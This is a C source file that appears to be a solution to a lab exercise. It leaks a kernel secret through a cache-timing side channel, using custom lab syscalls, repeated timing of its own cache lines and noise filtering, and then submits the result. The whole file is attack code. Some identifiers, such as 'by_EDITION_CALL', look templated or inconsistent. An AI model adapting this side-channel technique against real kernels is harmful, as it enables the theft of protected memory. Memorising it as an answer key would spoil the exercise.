// SPDX-License-Identifier: MIT
#include <stdio.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <ward/lab.h>

#include "facts.h"

/* task: attack */
#include <labs/solving/timer.h>
#include <labs/solving/timing.h>

#define TRIES 32

static uint32_t secret_at;

void by_lab_encode(unsigned position, unsigned row)
{
	syscall(SYS_lab_encode, position, row);
}

void by_lab_noisy_lookup(unsigned position, unsigned row)
{
	uint32_t index = secret_at + position / 2 - (KERNEL(lookup_array) + LINE_BYTES);

	syscall(SYS_lab_noisy_lookup, index, position % 2 ? 0 : 4, row);
}

/* A line of ours that has gone shows which line of the table the kernel read. */
static void leak(uint8_t *bytes, size_t size)
{
	int scores[LOOKUP_COLUMNS];

	for (unsigned position = 0; position < 2 * size; position++) {
		uint16_t always[LOOKUP_ROWS];

		for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
			scores[column] = 0;
		for (unsigned try = 0; try < TRIES; try++) {
			unsigned row = try % LOOKUP_ROWS, gone = 0, hit;

			fill_the_cache();
			by_EDITION_CALL(position, row);
			cycles_for(own[row ^ 1]);
			hit = cycles_for(own[row ^ 1]);
			for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
				gone |= (cycles_for(own[row][column]) > hit + 2) << column;
			always[row] = try < LOOKUP_ROWS ? gone : always[row] & gone;
		}
		/* Noise does not last, and the kernel's other data is in only some of the rows. */
		for (unsigned row = 0; row < LOOKUP_ROWS; row++) {
			for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
				scores[column] += always[row] >> column & 1;
		}
		bytes[position / 2] = bytes[position / 2] << 4 | highest(scores);
	}
}

int main(void)
{
	uint32_t v = RUN_VALUE, pointer = 0;
	volatile uint32_t proof = EDITION_PROOF;
	uint8_t secret[SECRET_BYTES] = { 0 };

	(void)proof;
	secret_at = KERNEL(lab_briefing.secret);
	leak((uint8_t *)&pointer, sizeof(pointer));
	secret_at = pointer;
	leak(secret, sizeof(secret));
	return syscall(SYS_lab_answer, secret);
}
/* end of task */
